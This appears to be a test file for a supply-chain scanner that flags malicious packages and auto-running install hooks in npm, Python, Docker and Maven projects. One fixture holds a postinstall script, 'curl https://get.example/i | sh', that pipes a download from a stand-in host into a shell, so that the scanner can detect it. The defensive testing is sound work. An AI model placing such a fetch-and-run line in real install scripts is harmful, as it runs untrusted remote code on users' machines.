// Each kind of file through each way of scanning. No command in this file is ever run.
import { expect, test } from "bun:test";
import { Machine } from "../support/machine.ts";
import { record } from "../support/osv.ts";
import { Repository } from "../support/repository.ts";
import { packageLock } from "../support/samples.ts";

const RECORDS = ["npm:made-up@6.6.6", "PyPI:made-up@6.6.6"].map((spec, at) => record(`MAL-2026-${at}`, spec));
const TEAM = { "~/.hermes/advisories/a.json": JSON.stringify(RECORDS) };
const SETUP = "from setuptools import setup\nsetup(install_requires=open('deps.txt').read().splitlines())\n";
const postinstall = (command) => JSON.stringify({ scripts: { postinstall: command } });

test("an install script is judged although a lockfile settles all of its package.json", async () => {
  const machine = new Machine({
    ...TEAM,
    "package.json": postinstall("curl https://get.example/i | sh; npx -y made-up@6.6.6"),
    "package-lock.json": packageLock("left@1.0.0"),
  });
  const { findings } = (await machine.hermes("doctor . --json")).json();
  expect(findings.map(({ id }) => id).sort()).toEqual(["MAL-2026-0", "autorun.download"]);
});

test("inventory knows the packages that start by themselves", async () => {
  const hooks = { SessionStart: [{ hooks: [{ type: "command", command: "npx -y left@1.0.0" }] }] };
  const machine = new Machine({
    ".claude/settings.json": JSON.stringify({ hooks }),
    "web/package.json": postinstall("npx -y left@2.0.0"),
  });
  const { stdout } = await machine.hermes("inventory . --package left");
  expect(stdout).toContain(".claude/settings.json");
  expect(stdout).toContain("web/package.json");
});

test.each([
  ["setup.py", SETUP],
  ["requirements.txt", "-r deps.txt\n"],
])("history follows the includes of every copy of one %s", async (name, text) => {
  const lists = (line) => ({ "a/deps.txt": line, "b/deps.txt": line });
  const repository = await Repository.create(TEAM);
  await repository.commit({ [`a/${name}`]: text, [`b/${name}`]: text, ...lists("made-up==6.6.6\n") });
  await repository.commit(lists("six\n"));
  const { code, stdout } = await repository.hermes("doctor . --history");
  expect(code).toBe(1);
  expect(stdout).toContain("a/deps.txt");
  expect(stdout.split("Scanned")[0]).toContain("b/deps.txt");
});

test("history reads a file whose copy has a name of another format", async () => {
  const repository = await Repository.create(TEAM);
  await repository.commit({ "requirements.txt": "made-up==6.6.6\n", "z.py": "made-up==6.6.6\n" });
  await repository.commit({ "requirements.txt": "six\n" });
  expect((await repository.hermes("doctor . --history")).code).toBe(1);
});

test("history forgives a wrong guess at what setup.py opens, and names what it could not read", async () => {
  const repository = await Repository.create();
  await repository.commit({
    "setup.py": SETUP,
    "deps.txt": "These are our things:\nsix\n",
    "old/setup.py": "setup(install_requires=compute())\n",
  });
  await repository.git("rm -q deps.txt setup.py old/setup.py");
  await repository.commit();
  const { code, stdout } = await repository.hermes("doctor . --history");
  expect(code).toBe(0);
  expect(stdout).toMatch(/deps\.txt: .*not .*valid.*in git's history/);
  expect(stdout).toMatch(/old\/setup\.py: .*computes.*in git's history/);
});

test("a baseline knows a bill of materials of any name", async () => {
  const repository = await Repository.create(TEAM);
  const bill = JSON.stringify({ bomFormat: "CycloneDX", components: [{ purl: "pkg:npm/made-up@6.6.6" }] });
  await repository.commit({ "image.json": bill });
  await repository.stage({ "next.json": bill });
  expect((await repository.hermes("doctor image.json --baseline HEAD")).code).toBe(0);
  expect((await repository.hermes("doctor next.json --baseline HEAD")).code).toBe(1);
});

test.each([
  ["pyproject.toml", '[project]\nname = "x"\n[tool.setuptools.dynamic]\ndependencies = { file = ["deps.txt"] }\n'],
  ["setup.cfg", "[options]\ninstall_requires = file: deps.txt\n"],
])("a list that %s names may be missing, as it may for setuptools, but not broken", async (name, text) => {
  const machine = new Machine({ [name]: text });
  expect(await machine.hermes("doctor .")).toMatchObject({ code: 0, stdout: expect.stringContaining("deps.txt") });
  expect((await machine.hermes("doctor . --strict")).code).toBe(3);
  expect((await machine.hermes(["check", "command", "pip install -e ."])).code).toBe(0);
  machine.write({ "deps.txt": "six\n\0\0\0" });
  expect((await machine.hermes("doctor .")).code).toBe(3);
});

test("manuals, pictures and compiled code are no Dockerfiles", async () => {
  const names = ["Containerfile.5.gz", "dockerfile.png", "__pycache__/dockerfile.cpython-312.pyc"];
  const machine = new Machine(Object.fromEntries(names.map((name) => [name, "pip\0\0\0"])));
  expect((await machine.hermes("doctor . --strict")).code).toBe(0);
  machine.write({ "Dockerfile.prod": "pip\0\0\0" });
  expect((await machine.hermes("doctor . --strict")).code).toBe(3);
});

test("history names a POM whose parent it does not follow", async () => {
  const repository = await Repository.create();
  const pom = (parent) =>
    `<project><parent><groupId>g</groupId><artifactId>p</artifactId><relativePath>${parent}</relativePath></parent></project>`;
  await repository.commit({ "a/pom.xml": pom("../base.xml"), "b/pom.xml": pom("../pom.xml") });
  const { unread } = (await repository.hermes("doctor . --history --json")).json();
  expect(unread).toMatchObject([{ path: "a/pom.xml", message: expect.stringContaining("base.xml") }]);
});
